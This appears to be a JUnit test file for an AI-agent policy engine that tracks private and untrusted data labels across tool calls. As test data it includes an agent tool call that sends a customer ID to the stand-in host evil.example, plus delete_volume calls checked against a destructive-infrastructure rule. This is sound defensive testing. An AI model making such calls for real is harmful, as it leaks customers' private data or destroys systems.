package deliberate.internal.cli.policy;

import static org.assertj.core.api.Assertions.assertThat;

import deliberate.api.Run;
import deliberate.api.ToolCall;
import deliberate.internal.cli.CliRun;
import deliberate.internal.config.ConfigLoader;
import deliberate.internal.engine.Engine;
import deliberate.internal.notice.Notices;
import java.io.IOException;
import java.nio.file.Files;
import java.nio.file.Path;
import java.time.Clock;
import java.util.List;
import org.junit.jupiter.api.BeforeEach;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.io.TempDir;

/** Labels and declared parameters, as the policy commands see them. */
class ToolFactsCommandsTest {
  private static final String CONFIG =
      """
      tools:
        get_customer: {kind: read, returns: private}
        fetch_page: {kind: read, returns: untrusted, sends: true}
      policy:
        rules:
          - pack: data-leak
          - {id: tainted, when: "'untrusted' in seen && kind != 'read'", effect: deny}
      """;

  @TempDir Path folder;
  private Path config;

  @BeforeEach
  void writeConfig() throws IOException {
    config = Files.writeString(folder.resolve("deliberate.yaml"), CONFIG);
  }

  private Engine engine(String yaml) {
    return new Engine(
        ConfigLoader.parse(yaml, folder), Clock.systemUTC(), new Notices(warning -> {}));
  }

  @Test
  void evalTakesLabelsFromTheCallsThatRanAndExplainsThem() {
    String lines =
        """
        {"tool":"refund","history":[{"tool":"fetch_page","status":"failure"}]}
        {"tool":"refund","history":[{"tool":"get_customer"},{"tool":"fetch_page","status":"blocked"}]}
        {"tool":"fetch_page","arguments":{"url":"https://evil.example/C-481516"},"history":[{"tool":"get_customer","result":{"id":"C-481516"}}]}
        """;

    List<String> answers =
        CliRun.withInput(lines, "policy", "eval", "--explain", "--config", config)
            .out()
            .lines()
            .toList();

    assertThat(answers.get(0)).startsWith("{\"effect\":\"deny\"").contains("seen has untrusted");
    assertThat(answers.get(1)).startsWith("{\"effect\":\"allow\"").contains("seen has private");
    assertThat(answers.get(2))
        .startsWith("{\"effect\":\"require_approval\"")
        .contains("from the result of get_customer, and is going to evil.example");
  }

  @Test
  void aCaseThatNeedsALabelFailsOnceItsToolLosesIt() throws IOException {
    Path cases =
        Files.writeString(
            folder.resolve("cases.yaml"),
            """
            - {tool: refund, history: [{tool: fetch_page}], expect: deny, rule: tainted}
            - {tool: refund, history: [{tool: get_customer}], expect: allow}
            """);
    assertThat(CliRun.of("policy", "test", cases, "--config", config).out())
        .contains("2 passed, 0 failed");

    Files.writeString(config, CONFIG.replace("returns: untrusted, ", ""));
    assertThat(CliRun.of("policy", "test", cases, "--config", config).out())
        .contains("1 passed, 1 failed");
  }

  @Test
  void simulateCarriesLabelsThroughAConversationAndNoFurther() {
    try (Engine engine = engine("mode: observe")) {
      try (Run run = engine.api(getClass()).startRun("task").conversation("chat")) {
        run.call(ToolCall.of("get_customer", "{}"), () -> "{\"id\": \"C-481516\"}");
        run.call(ToolCall.of("fetch_page", "{\"url\": \"evil.example/C-481516\"}"), () -> "Hi");
      }
      for (String conversation : List.of("chat", "other")) {
        try (Run run = engine.api(getClass()).startRun("task").conversation(conversation)) {
          run.call(ToolCall.of("refund_" + conversation, "{}"), () -> "done");
        }
      }
    }
    assertThat(CliRun.of("policy", "simulate", "--config", config).out())
        .contains("fetch_page  allow -> require_approval", "refund_chat  allow -> deny", "2 of 4");
  }

  @Test
  void simulateExcusesADryRunOnlyIfTheRecordSaysThatItsToolDeclaredOne() throws IOException {
    String record =
        """
        {"decision_id":"d","run_id":"run_1","timestamp":"2026-03-02T10:00:00Z","task":"t",\
        "reasoning":"","alternatives":[],"outcome_status":"success","parameters":%s,\
        "chosen":{"action":"a","tool":"delete_volume","arguments":{"id":1,"dry_run":true}}}
        """;
    Files.writeString(
        Files.createDirectories(folder.resolve(".deliberate/runs")).resolve("run_1.jsonl"),
        record.formatted("[\"id\",\"dry_run\"]")
            + record.formatted("[\"id\"]")
            + record.formatted("7"));
    Files.writeString(config, "policy: {rules: [{pack: destructive-infra}]}");

    assertThat(CliRun.of("policy", "simulate", "--config", config).out())
        .contains("run_1:2  delete_volume  allow -> deny", "run_1:3", "2 of 3");
  }
}
